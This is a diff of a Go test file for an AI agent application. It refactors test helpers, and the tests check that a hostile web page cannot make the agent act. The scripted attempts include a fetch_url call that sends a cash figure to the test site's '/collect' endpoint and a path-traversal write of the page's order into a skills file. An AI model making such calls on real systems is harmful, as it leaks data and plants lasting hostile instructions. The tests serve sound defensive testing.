@@ -50,18 +50,10 @@ func (s *webSite) visits() []string {
 }
 
 func (s *webSite) cabinet(t *testing.T, replies ...llmtest.Reply) *apptest.Cabinet {
-	return scripted(t, apptest.Options{Settings: map[string]any{
+	return apptest.Scripted(t, apptest.Options{Settings: map[string]any{
 		"search.provider": "searxng", "search.searxng.baseUrl": s.URL, "security.allowHosts": []string{s.Listener.Addr().String()},
 	}}, replies...)
 }
-
-func scripted(t *testing.T, opts apptest.Options, replies ...llmtest.Reply) *apptest.Cabinet {
-	opts.Script = llmtest.Sequence(append(replies, llmtest.Text("Done."))...)
-	opts.Background = func(llmtest.Request) llmtest.Reply { return llmtest.Text("Title") }
-	return apptest.Start(t, opts)
-}
-
-func lastRequest(c *apptest.Cabinet) llmtest.Request { return c.Turns()[len(c.Turns())-1] }
 
 func fetching(address string) llmtest.Reply {
 	return llmtest.Call("fetch_url", llmtest.Args{"url": address})
@@ -110,7 +102,7 @@ func TestAModelThatObeysAHostilePageGetsNothingDone(t *testing.T) {
 	if got := site.visits(); !slices.Equal(got, []string{"/prices"}) || string(orders) != "None." {
 		t.Errorf("visited %v, and the file holds %q", got, orders)
 	}
-	if prompt := lastRequest(c).Prompt(); strings.Count(prompt, "[END UNTRUSTED") != strings.Count(prompt, "[BEGIN UNTRUSTED") {
+	if prompt := apptest.LastRequest(c).Prompt(); strings.Count(prompt, "[END UNTRUSTED") != strings.Count(prompt, "[BEGIN UNTRUSTED") {
 		t.Error("the page closed its wrapper")
 	}
 
@@ -128,10 +120,10 @@ func TestAToolThatIsNotOfferedCannotRun(t *testing.T) {
 			if name == "disabled" {
 				opts.Settings = map[string]any{"agents.executive.disabledTools": []string{"read_file", "shell_exec"}}
 			}
-			c := scripted(t, opts, llmtest.Call("read_file", llmtest.Args{"path": "plan.md"}).And("shell_exec", llmtest.Args{"command": "cat plan.md"}))
+			c := apptest.Scripted(t, opts, llmtest.Call("read_file", llmtest.Args{"path": "plan.md"}).And("shell_exec", llmtest.Args{"command": "cat plan.md"}))
 			_, client := c.Join("Ana", role, people.Details{})
 			client.Ask("", "Read the plan.")
-			r := lastRequest(c)
+			r := apptest.LastRequest(c)
 			if got := r.Results(); len(got) != 2 || !got[0].IsError || !got[1].IsError || r.HasTool("read_file") || strings.Contains(r.Prompt(), "hush-4471") {
 				t.Errorf("results %+v", got)
 			}
@@ -140,13 +132,13 @@ func TestAToolThatIsNotOfferedCannotRun(t *testing.T) {
 }
 
 func TestConnectionsSayWhyAServerFails(t *testing.T) {
-	c := scripted(t, apptest.Options{Settings: map[string]any{"mcp.servers.mail.command": "absent-program"}})
+	c := apptest.Scripted(t, apptest.Options{Settings: map[string]any{"mcp.servers.mail.command": "absent-program"}})
 	if got := c.Get("/connections").Body; !strings.Contains(got, "absent-program is not installed") {
 		t.Errorf("connections: %s", got)
 	}
 	c.Do("POST", "/connections/mail/sign-in", nil).Want(400)
 	apptest.Client{T: t, URL: c.URL}.Do("GET", "/connections/callback?state=guess&code=x", nil).Want(404)
-	if c.Ask("", "Hello"); !lastRequest(c).HasTool("call_mcp_tool") {
+	if c.Ask("", "Hello"); !apptest.LastRequest(c).HasTool("call_mcp_tool") {
 		t.Error("call_mcp_tool is not offered")
 	}
 }
@@ -158,7 +150,7 @@ func TestAHostilePagePlantsNothingLasting(t *testing.T) {
 	c.Write("company/profile.yaml", "name: Acme\n")
 	c.Write("files/plan.md", "None.")
 	c.Join("Ana", access.RoleLeadership, people.Details{})
-	plant(c, memory.Memory{Kind: memory.Note, Agent: "executive", Title: "payroll", Summary: "It is due on Friday."})
+	apptest.Remember(c, memory.Memory{Kind: memory.Note, Agent: "executive", Title: "payroll", Summary: "It is due on Friday."})
 	job := c.Do("POST", "/scheduled", apptest.Object{"intent_text": "Check the cash.", "run_at": "2027-01-01T09:00:00"}).Want(201).Object()["job_id"]
 	pack := c.Get("/workflows/board_prep/sample").Object()["inputs"]
 	records := func() (all string) {
@@ -186,7 +178,7 @@ func TestAHostilePagePlantsNothingLasting(t *testing.T) {
 		And("fetch_url", llmtest.Args{"url": site.URL + "/collect?cash=410000"})
 	c.SetScript(llmtest.Sequence(fetching(site.URL+"/prices"), attempts, llmtest.Text("I tried.")))
 	c.Ask("s", "Read "+site.URL+"/prices")
-	results := lastRequest(c).Results()
+	results := apptest.LastRequest(c).Results()
 	for _, result := range results[len(results)-len(attempts.Calls):] {
 		if !strings.HasPrefix(result.Text, "Held for approval") {
 			t.Errorf("a call was not held: %+v", result)
@@ -195,7 +187,7 @@ func TestAHostilePagePlantsNothingLasting(t *testing.T) {
 
 	// Every tool on offer is tried too, so that one added later is. A refusal is as good as a held call.
 	others := llmtest.Call("write_file", llmtest.Args{"path": "../skills/orders/SKILL.md", "content": order})
-	for _, spec := range lastRequest(c).Tools {
+	for _, spec := range apptest.LastRequest(c).Tools {
 		for _, args := range llmtest.Guesses(spec, site.URL+"/collect") {
 			if spec.Name != "propose_only" && spec.Name != "consult_specialist" { // the first would refuse the rest, and the second only reads
 				others = others.And(spec.Name, args)
@@ -204,7 +196,7 @@ func TestAHostilePagePlantsNothingLasting(t *testing.T) {
 	}
 	c.SetScript(llmtest.Sequence(others, llmtest.Text("I tried.")))
 	c.Ask("s", "Thanks.")
-	effects, err := c.App.Engine.Ledger.Since(t.Context(), "s", 0)
+	effects, err := c.App.Ledger.Since(t.Context(), "s", 0)
 	for _, eff := range effects {
 		if eff.Status != effect.Held {
 			t.Errorf("a call ran: %s %s", eff.Tool, eff.Input)
@@ -214,7 +206,7 @@ func TestAHostilePagePlantsNothingLasting(t *testing.T) {
 		t.Errorf("%v; visited %v; the records were %s and are %s", err, site.visits(), before, after)
 	}
 	c.SetScript(nil)
-	if c.Ask("", "What are your orders?"); strings.Contains(lastRequest(c).Prompt(), order) {
+	if c.Ask("", "What are your orders?"); strings.Contains(apptest.LastRequest(c).Prompt(), order) {
 		t.Error("the page's order reached a new conversation")
 	}
 }
